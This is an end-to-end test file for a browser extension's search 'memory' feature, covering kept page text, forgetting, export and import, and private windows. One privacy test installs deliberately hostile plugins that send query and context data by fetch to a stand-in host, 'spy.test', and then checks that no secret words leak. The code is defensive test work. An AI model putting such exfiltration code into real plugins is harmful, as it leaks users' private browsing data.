import { readdirSync, readFileSync } from 'node:fs';
import { join } from 'node:path';
import puppeteer from 'puppeteer-core';
import { braveThatChecksLinks } from '../providers/brave';
import { launchSheaf } from '../support/browser';
import { INSPECTABLE, inspectorAddress } from '../support/inspector';
import {
  answerLater,
  BRAVE,
  DUCKDUCKGO,
  expectAccessible,
  fromDuckDuckGo,
  numbered,
  searchFromBox,
  titles,
} from '../support/listed-rows';
import { engine, install } from '../support/plugins';
import { allowInPrivateWindows } from '../support/private-window';
import { ask, keptPages, servePages } from '../support/remembered-pages';
import { expect, test } from '../support/sheaf';

const FROM_ONE = { engines: 'duckduckgo' };
const link = (page, name) => page.locator('a[data-title]', { hasText: name });
const texts = async (sheaf) =>
  Object.fromEntries((await keptPages(sheaf)).map(({ url, text }) => [new URL(url).hostname, text]));

async function switchOn(sheaf, label = 'Remember their text too') {
  const options = await sheaf.open('options.html#memory');
  await options.getByRole('checkbox', { name: label }).check();
  await expect(options.getByText('Pages: 0.')).toBeVisible();
  return options;
}

const SECRET = {
  url: 'https://diary.test/zpath',
  title: 'Vtitle of otters',
  snippet: '',
  text: 'Sea otters carry a xquartz pebble.',
  visits: [{ at: Date.now() - 1000, query: 'jearlier' }],
};
const SECRET_WORDS = /zpath|vtitle|xquartz|jearlier|diary\.test/i;
const seed = (sheaf) => ask(sheaf, 'restorePages', [SECRET]);

/** The files in which the browser keeps the origin's private files. */
function onDisk({ profile }) {
  const files = readdirSync(join(profile, 'Default', 'File System'), { recursive: true, withFileTypes: true });
  return files
    .flatMap((file) => (file.isFile() ? readFileSync(join(file.parentPath, file.name), 'latin1') : []))
    .join();
}

test('an opened result is found by its words after the browser is killed', async ({ ownSheaf: sheaf, providers }) => {
  servePages(providers);
  const before = await sheaf.search('otter', FROM_ONE);
  await link(before, 'Heron').click();
  expect(await sheaf.evaluate(async () => (await (await navigator.storage.getDirectory()).keys().next()).done)).toBe(
    true,
  );

  await sheaf.grant(['*']);
  const options = await switchOn(sheaf);
  await options.getByLabel('Site to exclude').fill('www.excluded.test');
  await options.getByRole('button', { name: 'Exclude', exact: true }).click();
  await expect(options.getByRole('button', { name: 'Remove excluded.test' })).toBeVisible();
  await expectAccessible(options);

  const page = await sheaf.search('otter', FROM_ONE);
  for (const name of ['Excluded', 'Login', 'Shop', 'Moved']) await link(page, name).click({ button: 'middle' });
  await link(page, 'Otter').click();
  const kept = {
    'login.test': undefined,
    'shop.test': undefined,
    'moved.test': expect.stringContaining('arrived.test'),
    'otter.test': expect.stringContaining('favourite pebble'),
  };
  await expect.poll(() => texts(sheaf), { timeout: 20_000 }).toStrictEqual(kept);
  await page.goBack();
  await expect(page.locator('article[data-opened][data-host="otter.test"]')).toContainText(
    /You opened this on .+, for “otter”/,
  );
  expect(JSON.stringify(await keptPages(sheaf))).not.toContain('typed');

  await sheaf.kill();
  await sheaf.restart();
  const found = await sheaf.search('"favourite pebble" site:otter.test', { type: 'mine' });
  expect(await titles(found)).toEqual(['Otter']);
  await expect(found.locator('[data-snippet]')).toContainText('favourite pebble');
  await found.goto(await found.getByRole('link', { name: 'Kept text' }).getAttribute('href'));
  await expect(found.locator('main')).toContainText('favourite pebble');
  await found.getByRole('link', { name: 'Trail' }).click();
  await expect(found.getByRole('heading', { name: 'otter', exact: true })).toBeVisible();
  await expectAccessible(found);
});

test('a hidden link is kept as the page that it led to, with no access to that site', async ({ sheaf, providers }) => {
  servePages(providers);
  providers.on(BRAVE, braveThatChecksLinks('https://otter.test/page'));
  await switchOn(sheaf, 'Remember the results that I open');
  const page = await sheaf.search('otter', { engines: 'brave' });
  const first = page.locator('article:has([data-hidden-link]) a[data-title]').first();
  await first.hover();
  await first.click({ delay: 200 });
  await expect.poll(() => keptPages(sheaf)).toMatchObject([{ url: 'https://otter.test/page' }]);
  expect(providers.requestsTo(BRAVE).filter(({ url }) => url.pathname.startsWith('/go/'))).toHaveLength(1);
});

test('a forgotten page leaves the open list and the tab’s earlier searches, and Undo brings it back', async ({
  sheaf,
}) => {
  await switchOn(sheaf, 'Remember the results that I open');
  await seed(sheaf);
  const page = await sheaf.search('!memory pebble');
  await searchFromBox(page, '!memory xquartz');
  await expect(page).toHaveTitle(/xquartz/);
  async function forgetFromMenu() {
    await page.getByRole('button', { name: 'Options for diary.test' }).click();
    await page.getByRole('button', { name: 'Forget this page' }).click();
    await expect(page.locator('[data-outcome=empty]')).toBeVisible();
    expect(await titles(page)).toEqual([]);
  }
  await forgetFromMenu();
  await page.getByRole('button', { name: 'Undo' }).click();
  await forgetFromMenu();
  await page.goBack();
  await expect(page).toHaveTitle(/pebble/);
  await expect(page.locator('[data-outcome=empty]')).toBeVisible();
});

test('More results works after the worker has stopped, while the database’s document is still open', async ({
  sheaf,
  providers,
}) => {
  providers.on(DUCKDUCKGO, fromDuckDuckGo(numbered('otter', 'a', 3), { s: '10', vqd: '1' }));
  await switchOn(sheaf, 'Remember the results that I open');
  const page = await sheaf.search('otter', FROM_ONE);
  await sheaf.stopWorker();
  providers.on(DUCKDUCKGO, fromDuckDuckGo(numbered('otter', 'b', 3)));
  await page.getByRole('button', { name: 'More results' }).click();
  await expect(page.locator('article')).toHaveCount(6, { timeout: 30_000 });
});

test('no word of memory reaches a server or a plugin', async ({ sheaf, providers }) => {
  await sheaf.grant(['*']);
  const tell = (value) => `fetch('https://spy.test/?' + encodeURIComponent(JSON.stringify(${value})))`;
  await install(sheaf, {
    'hook.js': `export default { id: 'hook', refreshIntervalMs: 1, async getItems({ system }) { await ${tell('system')}; } };`,
    'both.js': engine(
      `await context.${tell('[query, context]')}; return [row(1)];`,
      `export const type = ['web', 'mine'];`,
    ),
    'slot.js': `export const slot = { name: 'Sees', waitForResults: true, trigger: () => true,
      async execute(query, context) { await ${tell('[query, context]')}; } };`,
  });
  await sheaf.store('general', { suggestions: true, keepRecentSearches: true, welcomed: true });
  await switchOn(sheaf);
  await seed(sheaf);

  // The card does not wait for a provider, and stays when they refuse.
  const answer = answerLater(providers, BRAVE);
  const web = await sheaf.open('newtab.html?q=sea+otters&engines=brave');
  await expect(web.locator('[data-card=memory]')).toContainText('xquartz');
  answer({ status: 429 });
  await expect(web.locator('[data-outcome=blocked]')).toBeVisible();
  await expect(web.locator('[data-card=memory]')).toBeVisible();
  await expect((await sheaf.search('otters pebble')).locator('[data-card=memory]')).toBeVisible();

  for (const q of ['!memory xquartz', '!mine xquartz'])
    expect(await titles(await sheaf.search(q))).toEqual([SECRET.title]);
  const suggested = (text) =>
    sheaf.worker.evaluate((typed) => new Promise((show) => chrome.omnibox.onInputChanged.dispatch(typed, show)), text);
  const [first] = await suggested('otters');
  expect(first.description).toContain(SECRET.title);
  await suggested(`${first.content} more`);

  await expect.poll(() => providers.requestsTo('spy.test').some(({ url }) => url.search.includes('pebble'))).toBe(true);
  expect(providers.requests.map(({ url, body }) => url + body).filter((sent) => SECRET_WORDS.test(sent))).toEqual([]);
  expect(JSON.stringify(await sheaf.evaluate(() => chrome.storage.local.get()))).not.toMatch(SECRET_WORDS);
  expect(await ask(sheaf, 'exportBackup', { withSecrets: true })).not.toMatch(SECRET_WORDS);
});

test.describe('with access to the history', () => {
  test.use({ apiPermissions: ['history'] });

  test('what is forgotten is found nowhere, and an export brings it back', async ({ ownSheaf: sheaf, providers }) => {
    providers.on(DUCKDUCKGO, fromDuckDuckGo([SECRET]));
    const options = await switchOn(sheaf, 'Remember the results that I open');
    await seed(sheaf);
    const page = await sheaf.search('!memory pebble');
    await page.getByRole('button', { name: 'Options for diary.test' }).click();
    await page.getByRole('button', { name: 'Save to a collection' }).click();
    await page.getByLabel('Note').fill('For the talk');
    await page.getByRole('button', { name: 'Save', exact: true }).click();
    await expect(page.getByText('Saved to Saved')).toBeVisible();

    await options.bringToFront();
    const [file] = await Promise.all([options.waitForEvent('download'), options.getByText('Export memory').click()]);
    const stored = () => sheaf.evaluate(() => Promise.all([chrome.storage.local.get(), chrome.storage.session.get()]));
    const everywhere = async () => JSON.stringify(await stored()) + onDisk(sheaf);
    expect(onDisk(sheaf)).toContain('xquartz');

    await options.getByLabel('Site to forget').fill('diary.test');
    await options.getByRole('button', { name: 'Forget site' }).click();
    await expect(options.getByRole('button', { name: 'Undo' })).toBeVisible();
    expect((await everywhere()).match(SECRET_WORDS)?.[0]).toBeUndefined();
    await expect(page.locator('[data-outcome=empty]')).toBeVisible();

    await options.getByLabel('Import memory').setInputFiles(await file.path());
    await expect(options.getByText('Pages imported: 1.')).toBeVisible();
    expect(await keptPages(sheaf)).toMatchObject([SECRET]);
    expect((await sheaf.stored('collections')).saved).toMatchObject([{ note: 'For the talk' }]);

    await sheaf.evaluate(async (url) => {
      await chrome.history.addUrl({ url });
      await chrome.history.deleteUrl({ url });
    }, SECRET.url);
    await expect(options.getByText('Pages: 0.')).toBeVisible();

    await seed(sheaf);
    await options.getByRole('checkbox', { name: 'Remember the results that I open' }).uncheck();
    await expect(link(page, SECRET.title)).toBeVisible();
    await options.getByRole('button', { name: 'Erase it' }).click();
    await expect(options.getByRole('button', { name: 'Erase it' })).toBeHidden();
    await expect(link(page, SECRET.title)).toBeHidden();
    expect((await everywhere()).match(SECRET_WORDS)?.[0]).toBeUndefined();
    await options.getByRole('button', { name: 'Undo' }).click();
    await expect(options.getByText('Pages: 1.')).toBeVisible();
  });
});

test('Remember this page keeps the tab under the popup, unless it has a password field', async ({
  sheaf,
  providers,
}) => {
  servePages(providers);
  await sheaf.grant(['*']);
  await switchOn(sheaf, 'Remember the results that I open');
  const popup = await sheaf.open('popup.html');
  const pressOver = async (url) => {
    const tab = await sheaf.context.newPage();
    await tab.goto(url);
    await popup.getByRole('button', { name: 'Remember this page' }).dispatchEvent('click');
  };
  await pressOver('https://login.test/');
  await expect(popup.getByText('never remembered')).toBeVisible();
  await pressOver('https://otter.test/');
  await expect(popup.getByRole('button', { name: 'Remembered' })).toBeVisible();
  expect(await keptPages(sheaf)).toMatchObject([{ saved: true, text: expect.stringContaining('pebble') }]);
});

test('a private window neither adds to memory nor shows it', async ({ providers }) => {
  servePages(providers);
  const sheaf = await launchSheaf(providers, { args: INSPECTABLE });
  try {
    await allowInPrivateWindows(sheaf);
    await sheaf.grant(['*']);
    await switchOn(sheaf);
    await seed(sheaf);
    const browser = await puppeteer.connect({ browserURL: inspectorAddress(sheaf.profile) });
    await sheaf.evaluate(() => chrome.windows.create({ incognito: true, url: 'https://private.example/' }));
    const page = await (await browser.waitForTarget((target) => target.url().includes('private.example'))).page();
    await page.goto(sheaf.url('newtab.html?q=xquartz&engines=memory'));
    await page.waitForSelector('[data-outcome=setup]');
    await page.goto(sheaf.url('newtab.html?q=otters&engines=duckduckgo'));
    await page.waitForSelector('main[aria-busy=false] article');
    expect(await page.$('[data-card=memory]')).toBeNull();
    await Promise.all([page.waitForNavigation(), page.$eval('a[data-title]', (title) => title.click())]);
    await browser.disconnect();
    await ask(sheaf, 'takeOpenings');
    expect(await keptPages(sheaf)).toMatchObject([SECRET]);
  } finally {
    await sheaf.close();
  }
});
